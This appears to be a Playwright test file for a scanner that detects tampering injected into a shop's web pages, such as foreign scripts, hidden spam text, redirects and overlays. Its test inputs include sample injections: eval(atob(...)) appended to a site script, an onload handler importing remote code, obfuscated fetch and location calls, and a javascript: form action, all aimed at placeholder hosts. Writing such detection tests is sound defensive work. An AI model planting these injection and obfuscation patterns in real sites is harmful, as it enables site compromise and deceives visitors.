import { expect, test } from '@playwright/test';
import { parseFilterList } from '../../../src/dust/injected/filter-list.js';
import { FINDING_KINDS } from '../../../src/dust/injected/finding.js';
import { domainOf } from '../../../src/dust/injected/resources.js';
import { scannerFor } from '../../../src/dust/injected/scan.js';
import { parsePage } from '../../../src/page/parse/parse.js';
import { INJECTIONS, SCRIPT, shopModel, shopPage, shopScanner } from './shop.js';

const scanShop = shopScanner();
const findingsOf = (html: string, scan = scanShop) => scan(parsePage(html)).map(({ finding }) => finding);

test('each kind of injection is one finding that holds the added markup and no more', () => {
  for (const { kind, html } of INJECTIONS) {
    expect.soft(findingsOf(shopPage({ added: html })), html).toMatchObject([{ kind, html }]);
  }
  const covered = new Set(['known-noise', ...INJECTIONS.map(({ kind }) => kind)]);
  expect([...covered].sort()).toEqual(FINDING_KINDS.toSorted());
});

test('a finding gives its path, its reason and its domains', () => {
  expect(findingsOf(shopPage({ added: SCRIPT }))).toEqual([
    {
      kind: 'script',
      path: '/html/body/div[2]/script',
      html: SCRIPT,
      id: 'script:stats.example',
      reason: 'The site takes no scripts from stats.example.',
      domains: ['stats.example'],
    },
  ]);
});

test('new content is no finding', () => {
  const articles = [
    '',
    '<h2>Care</h2><ul><li>Brush</li><li>See <a href="https://wax.example/">this guide</a></li></ul>',
    '<p><a href="https://blog.example/"><img src="https://blog.example/muddy.jpg"></a></p>',
    '<figure><img src="https://photos.example/a.jpg" width="640" height="480"></figure>',
    '<div><a href="https://photos.example/large.jpg"><img src="https://photos.example/small.jpg"></a></div>',
    '<p>Beware of mail that says your account has been suspended. <a href="https://police.example/">Report it</a>.</p>',
    '<iframe src="https://www.youtube.com/embed/abc" width="560" height="315"></iframe>',
    '<script src="https://static.shop.example/gallery.js"></script><script src="/zoom.js"></script>',
    '<script src="https://eu.counter.example/other.js"></script>',
    '<script type="application/ld+json">{"sameAs": "https://elsewhere.example/", "x": "eval(atob())"}</script>',
    '<script>var maker = { site: "https://maker.example/" };</script>',
    '<button onclick="window.open(\'https://share.example/?u=1\')">Share</button>',
    '<div id="sizes" style="display:none">These boots run small, so order half a size above your usual one.</div>',
  ];
  for (const article of articles) expect.soft(findingsOf(shopPage({ article })), article).toEqual([]);
});

test("the site's ad slot may be filled from any host, but not with obfuscated code", () => {
  expect(findingsOf(shopPage({ ad: '<iframe src="https://bidder.example/a"></iframe>' }))).toEqual([]);
  expect(findingsOf(shopPage({ ad: '<script>eval(atob("dm9pZCAw"))</script>' }))).toHaveLength(1);
});

test('a host that the site only links to may not run scripts', () => {
  const added = '<script src="https://maker1.example/x.js"></script>';
  expect(findingsOf(shopPage({ added }))).toMatchObject([{ id: 'script:maker1.example' }]);
});

test("code appended to the site's own script is found", () => {
  const html = shopPage().replace('+ token);', '+ token); eval(atob("dm9pZCAw"));');
  expect(findingsOf(html)).toMatchObject([{ kind: 'inline-script', path: '/html/head/script[2]' }]);
});

test("a handler on the site's own element is the attribute alone", () => {
  const handler = `onload="import('//late.example/x.js')"`;
  expect(findingsOf(shopPage().replace('<body>', `<body ${handler}>`))).toMatchObject([
    { path: '/html/body/@onload', html: handler },
  ]);
});

test('an added base is one finding, and does not make relative addresses foreign', () => {
  const html = shopPage({ article: '<script src="/zoom.js"></script>' }).replace(
    '<head>',
    '<head><base href="//b.example/">',
  );
  expect(findingsOf(html)).toMatchObject([{ id: 'redirect:b.example' }]);
});

test("a link of the site's that is never closed does not vouch for what follows it", () => {
  const added = '<div style="height:0;overflow:hidden">cheap watches outlet best watches free shipping</div>';
  const html = shopPage({ added }).replace('Free returns.', '<a href="/returns">Free returns.');
  expect(findingsOf(html)).toMatchObject([{ kind: 'hidden-text', html: added }]);
});

test('the id is the same on every page and for every number, and accepts the finding', () => {
  const notice = (n: number) => shopPage({ n, added: `<div style="border:1px solid">Invoice ${n} is overdue.</div>` });
  const ids = findingsOf(notice(7)).map(({ id }) => id);
  expect(ids).toEqual([expect.stringMatching(/^fake-invoice:/)]);
  expect(findingsOf(notice(812) + SCRIPT, shopScanner({ accepted: ids }))).toMatchObject([{ kind: 'script' }]);
});

test('hiding is known however CSS spells it', () => {
  const hiddenBy = (sheet: string, style = '') =>
    findingsOf(
      shopPage({ added: `<style>${sheet}</style><p class="q" style="${style}"><a href="//x.example">Hats</a>` }),
    ).map(({ id }) => id);
  const sheets = [
    '<!-- /* theme */ .q { display: none } -->',
    '.q { position: absolute } .q { left: -9999px }',
    '@import "/a.css"; @media screen { .p { top: 0 } .q { display: none } }',
    '.q { display: none !important } .q { display: block }',
  ];
  const styles = ['opacity: 0%', 'font: 0/0 a', 'font-size: 1%', 'color: rgba(0, 0, 0, 0)', 'margin: 0 0 0 -1e4px'];
  for (const sheet of sheets) expect.soft(hiddenBy(sheet), sheet).toEqual(['hidden-links:x.example']);
  for (const style of styles) expect.soft(hiddenBy('', style), style).toEqual(['hidden-links:x.example']);
  expect(hiddenBy('@media print { .p { top: 0 } .q { display: none } }')).toEqual([]);
  expect(hiddenBy('.q { display: none }', 'display: block; font: 700 80% a; color: rgb(9, 9, 0)')).toEqual([]);
});

test('an address is known however code spells it, and wherever code stands', () => {
  const ids = {
    '<script>location = "https://shop.example@x.example/"</script>': 'inline-script:x.example',
    '<script>fetch("\\x68ttps://%78.example/")</script>': 'inline-script:x.example',
    '<script>fetch("https://bücher.example/")</script>': 'inline-script:xn--bcher-kva.example',
    '<script type="importmap">{"imports": {"app": "https://x.example/a.js"}}</script>': 'inline-script:x.example',
    '<form action="java\tscript:fetch(`//x.example/`)"></form>': 'inline-script:x.example',
    '<noscript><meta http-equiv="refresh" content="0; url=//x.example/"></noscript>': 'redirect:x.example',
  };
  for (const [added, id] of Object.entries(ids))
    expect.soft(findingsOf(shopPage({ added })), added).toMatchObject([{ id }]);
});

test('known noise is found by its markup, text, selector or host', () => {
  const cases = [
    [{ html: '<p class="tip">Order 12 today</p>' }, "<P title=x class='tip'>order  345\ntoday</P>"],
    [{ text: 'Ask for Bob' }, '<p>Ring us and <b>ask for</b> Bob.</p>'],
    [{ select: 'p[data-campaign]' }, '<p data-campaign="x">Hello</p>'],
    [{ host: 'ads.counter.example' }, '<script src="//eu.ads.counter.example/a.js"></script>'],
  ] as const;
  for (const [row, added] of cases) {
    const scan = shopScanner({ knownNoise: [row] });
    expect(findingsOf(shopPage({ added }))).toEqual([]);
    expect(findingsOf(shopPage(), scan)).toEqual([]);
    expect(findingsOf(shopPage({ added }), scan)).toMatchObject([{ kind: 'known-noise', html: added }]);
  }
});

test("a filter list blocks and hides, with its exceptions, but spares the site's own parts", () => {
  const filters = '||pics.example^$image\n@@||pics.example/fine/\n##.teaser\n##.foot\nother.example##.aside\n/promo/*';
  const scan = scannerFor(shopModel(), parseFilterList(filters));
  const noise = ['<img src="https://pics.example/a.png">', '<p class="teaser">Look</p>', '<img src="/promo/a.png">'];
  const fine = '<img src="https://pics.example/fine/a.png"><p class="aside">By the way</p>';
  const findings = findingsOf(shopPage({ added: noise.join('') + fine }), scan);
  expect(findings).toMatchObject(noise.map((html) => ({ kind: 'ad', html })));
  expect(findings[0]?.reason).toContain('||pics.example^$image');
});

test('a domain is read as a browser reads it', () => {
  const domains = {
    'https://cdn.shop.co.uk/a': 'shop.co.uk',
    '//me.github.io/a': 'me.github.io',
    'https://shop.example@other.example/': 'other.example',
    ' ht\ntp://UPPER.example': 'upper.example',
    '/\\back.example': 'back.example',
    '//%65scaped.example/a#b': 'escaped.example',
    '//*.any.example/': 'any.example',
    'http://127.0.0.1:81/': '127.0.0.1',
    '/local?u=https://a.example': undefined,
    'mailto:a@b.example': undefined,
  };
  for (const [address, domain] of Object.entries(domains)) expect(domainOf(address), address).toBe(domain);
});

test.describe('a page that repeats one thing very often', () => {
  const kindsOf = (added: string) => findingsOf(shopPage({ added })).map(({ kind }) => kind);

  test('addresses in one <noscript>', () => {
    expect(kindsOf(`<noscript>${'<img src=/a>'.repeat(150_000)}${SCRIPT}</noscript>`)).toEqual(['script']);
  });

  test('declarations in a class that many elements share', () => {
    const sheet = `<style>.c { ${'top: 0; '.repeat(10_000)} position: fixed }</style>`;
    const plain = Array.from({ length: 10_000 }, (_, n) => `<p class="c" style="position: static; top: ${n}px">x</p>`);
    expect(kindsOf(`${sheet}${plain.join('')}<p class="c" style="top: 1px">Over all</p>`)).toEqual(['overlay']);
  });

  test('hidden blocks inside each other', () => {
    const folds = '<div hidden class="fold">A note on waxing, for those who ask. '.repeat(2000);
    expect(kindsOf(folds)).toEqual([]);
    expect(kindsOf(`${folds} Best online casino`)).toEqual(['hidden-text']);
  });
});
